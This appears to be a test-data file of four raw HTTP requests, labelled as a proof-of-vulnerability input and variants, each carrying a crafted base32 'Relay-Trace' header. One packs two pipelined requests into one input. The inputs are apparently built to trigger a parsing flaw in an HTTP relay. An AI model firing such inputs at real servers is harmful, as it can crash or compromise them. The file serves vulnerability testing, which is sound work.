id_1:
  pov: "GET / HTTP/1.1\r\nRelay-Trace: OJTG2ZDZGJ2QMBDIA43DQKQBIE5ACOYBHQAT2AJ6AE7QCB2BBA7UAAICAECA====\r\n\r\n"
  after_gap: "OPTIONS / HTTP/1.1\r\nRelay-Trace: OJTG2ZDZGJ2QMBDIA43DQKSBAADAC2ABA4AWSAIIAFVACPABBFCEIPSCAQBACBQAAJAAE===\r\n\r\n"
  before_gap: "PUT /f HTTP/1.1\r\nrelay-trace: ojtg2zdzgj2qmbdia43dqkrzheaagqljnfbagbibaeaqcaibafvaaaaaaedqgpz7aiaqsaadajaqmaa\r\nContent-Length: 4\r\n\r\nbody"
  third_hop: "GET /a HTTP/1.1\r\n\r\nGET /b HTTP/1.1\r\nHost: example.org\r\nRelay-Trace: OJTG2ZDZGJ2QMBDIA43DQKSBAABDOOR2AABQI2LJIIBQABQHA4BQCAIBAEAQCAIBAEAQCAIBHUAQCAIBAEBQGAB6\r\n\r\n"
